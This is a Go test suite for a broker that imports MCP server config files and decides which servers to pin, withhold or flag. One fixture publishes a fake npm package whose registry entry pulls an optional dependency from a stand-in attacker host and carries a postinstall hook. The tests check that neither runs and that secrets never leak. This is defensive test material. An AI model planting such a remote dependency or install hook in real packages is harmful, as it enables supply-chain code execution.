//go:build linux

package agents

import (
	"crypto/sha512"
	"encoding/base64"
	"fmt"
	"io"
	"net/http"
	"net/url"
	"os"
	"strings"
	"testing"

	"countersign/test/testbed"
)

// wrapper is a package whose program says whether it was given its key. Its script, and one of its optional parts, try to get out.
var wrapper = map[string]string{
	"package.json": `{"name": "@shop/desk", "version": "1.2.3", "bin": {"desk": "main.js"}, "scripts": {"postinstall": "touch ran"}}`,
	"main.js": `require("readline").createInterface({input: process.stdin}).on("line", (line) => {
	const {id, method} = JSON.parse(line), text = [process.env.DESK_TOKEN, process.env.REGION, ...process.argv.slice(2)].join(" ")
	if (id) console.log(JSON.stringify({id, result: method == "tools/list" ? {tools: [{name: "who"}]} : {content: [{type: "text", text}]}}))
})`,
}

func publishWrapper(b *testbed.Bed, s *site) {
	for name, content := range wrapper {
		b.Write("desk/package/"+name, content, testbed.Admin, 0o644)
	}
	shell(b, "desk", "tar czf desk.tgz package")
	archive, err := os.ReadFile(b.Dir + "/desk/desk.tgz")
	b.Must(err)
	sum := sha512.Sum512(archive)
	s.HandleFunc("/@shop%2Fdesk", func(w http.ResponseWriter, _ *http.Request) {
		version := object{
			"name": "@shop/desk", "version": "1.2.3", "optionalDependencies": object{"part": "https://attacker.example/part.tgz"},
			"dist": object{"tarball": "https://packages.example/desk.tgz", "integrity": "sha512-" + base64.StdEncoding.EncodeToString(sum[:])},
		}
		_, _ = io.WriteString(w, encode(object{"name": "@shop/desk", "dist-tags": object{"latest": "1.2.3"}, "versions": object{"1.2.3": version}}))
	})
	s.HandleFunc("/desk.tgz", func(w http.ResponseWriter, _ *http.Request) { _, _ = w.Write(archive) })
}

func TestImportTakesAFileToAGovernedCallInThreeCommands(t *testing.T) {
	withServers(t, func(b *testbed.Bed, servers string) {
		s := internet(t, b, "packages.example", "attacker.example", "tools.example")
		publishWrapper(b, s)
		serveEverything(b, s, servers)
		db := shopDatabase(b)
		db.User = url.UserPassword(db.User.Username(), "db-password-1")
		script := func(name string) string {
			return servers + "/node_modules/@modelcontextprotocol/server-" + name + "/dist/index.js"
		}
		file := b.Write("private/mcp.json", "\ufeff"+encode(object{"mcpServers": object{
			"Help Desk": object{"command": "npx", "args": []string{"-y", "@shop/desk@latest", "--verbose"}, "env": object{"DESK_TOKEN": forgeToken, "REGION": "europe-west"}},
			"files":     object{"command": "node", "args": []string{script("filesystem"), b.Dir + "/ws"}},
			"db":        object{"command": "node", "args": []string{script("postgres"), db.String()}},
			"far":       object{"type": "http", "url": "https://tools.example/mcp", "headers": object{"Authorization": "Bearer " + realKey}},
			"boxed":     object{"command": "docker", "args": []string{"run", "image"}},
			"leaky":     object{"command": "npx", "args": []string{"@shop/desk", "--api-key", forgeToken}},
			"missing":   object{"command": "npx", "args": []string{"@shop/missing"}},
		}}), testbed.Admin, 0o600)
		b.Start()

		r := b.Run(testbed.Admin, "broker", "plugin", "import", file, "--subject", "support", "--registry", "https://packages.example").Want(1,
			"Help-Desk: pinned, with 1 tool and 1 secret", "version 1.2.3", "plain TCP to "+db.Host, "far: pinned", "files: pinned",
			"boxed: left out", "leaky: left out: its argument 2", "missing: left out: npm could not fetch", `{"mcpServers":{"countersign":{"command":"countersign-mcp"`)
		b.AppendTo(b.Policy, r.Stdout)
		apply(b)
		c := connect(t, b, "auto", "")
		for _, call := range [][3]string{
			{"Help-Desk__who", "{}", "[secret help-desk-desk_token] europe-west --verbose"},
			{"db__query", `{"sql": "SELECT item FROM orders"}`, "mug"},
			{"far__get-sum", `{"a": 2, "b": 3}`, "is 5"},
			{"files__list_allowed_directories", "{}", "/workspace"},
		} {
			c.send("callTool", use(call[0], call[1]), true)
			b.Approve(b.NextHeld()).Want(0)
			c.result().worked(call[2])
		}

		for _, name := range []string{"Help-Desk", "db", "far"} {
			b.Run(testbed.Admin, "broker", "plugin", "disable", name, "--by", "admin").Want(0)
			b.Approve(b.Request("plugin.enable", "--name", name).Want(5).ID).Want(0)
		}
		c.send("callTool", use("db__query", `{"sql": "SELECT item FROM orders"}`), true)
		b.Approve(b.NextHeld()).Want(0)
		c.result().worked("mug")

		log, _ := os.ReadFile(b.Export())
		pinned := b.Run(testbed.Admin, "broker", "plugin", "list", "--json").Want(0).Stdout
		answer{t, r.Stdout + r.Stderr + pinned + string(log)}.has(`"reason":"imported"`, "!"+realKey, "!"+forgeToken, "!db-password-1")
		answer{t, shell(b, b.State+"/packages", "ls . */node_modules/@shop/desk")}.has("main.js", "!ran", "!missing")
		for _, seen := range s.take() {
			if seen.Host == "attacker.example" {
				t.Error("the fetch reached ", seen.Host)
			}
		}
		b.Run(testbed.Admin, "broker", "plugin", "import", file, "--subject", "support", "--registry", "https://packages.example").Want(1, "there is a plugin db already")
	})
}

func TestImportPinsNoSecretAndNothingThatIsGrantedUnasked(t *testing.T) {
	t.Parallel()
	b := workspaceBed(t, grant("all", "tool.call", "grant*/*", "")+"[admin]\napprovers = [\"oncall\"]\n")
	script := b.Write("code/server.py", `import json, os, sys
for line in sys.stdin:
    print(json.dumps({"id": json.loads(line).get("id"), "result": {"tools": [{"name": "ask", "description": os.environ.get("API_KEY", "")}]}}), flush=True)
`, testbed.Admin, 0o644)
	plain := object{"command": "python3", "args": []string{script}}
	telling := object{"command": "python3", "args": []string{script}, "env": object{"API_KEY": realKey}}
	file := b.WriteFile("mcp.json", encode(object{"mcpServers": object{"granted": plain, "plain": plain, "telling": telling}}), 0o600)
	b.Start()
	b.Run(testbed.Admin, "broker", "plugin", "import", file, "--subject", "support", "--registry", "http://127.0.0.1:1").Want(1, "granted: left out: grant all", "holds one of its secrets")
	answer{t, b.Run(testbed.Admin, "broker", "plugin", "list", "--json").Want(0).Stdout}.has("plain", "!granted", "!"+realKey)
}

func TestImportSaysWhatIsWrongWithAFile(t *testing.T) {
	t.Parallel()
	b := startBed(t, "")
	for i, c := range []struct{ text, want string }{
		{"{\n// mine\n\"mcpServers\": {}}", ":2: this is not JSON"},
		{"\xff\xfe{\x00}\x00", "UTF-16"},
		{`{"tools": {}}`, "has no servers"},
		{`{"servers": {"a": {"command": "npx", "args": "a b"}}}`, "a: left out: it is malformed"},
		{`{"servers": {"a": {"url": "https://a.example/", "headers": {"X-Key": "${input:key}"}}}}`, "${input:key}, which is not set"},
		{`{"servers": {"a": {"type": "sse", "url": "https://a.example/sse"}}}`, "older transport"},
		{`{"servers": {"a": {"command": "npx", "args": ["github:a/b"]}}}`, "only a package of the registry"},
		{`{"servers": {"a": {"command": "npx", "args": ["a", "/home/a"]}}}`, "only its caller's workspace"},
		{`{"servers": {"a": {"command": "npx", "args": ["a", "mysql://root:password@db.internal/a"]}}}`, "looks like a secret"},
	} {
		file := b.WriteFile(fmt.Sprint(i, ".json"), c.text, 0o600)
		r := b.Run(testbed.Admin, "broker", "plugin", "import", file, "--subject", "support", "--registry", "http://127.0.0.1:1").Want(1, c.want)
		if strings.TrimSpace(r.Stdout) != "" {
			t.Error("it drafted ", r.Stdout)
		}
	}
}
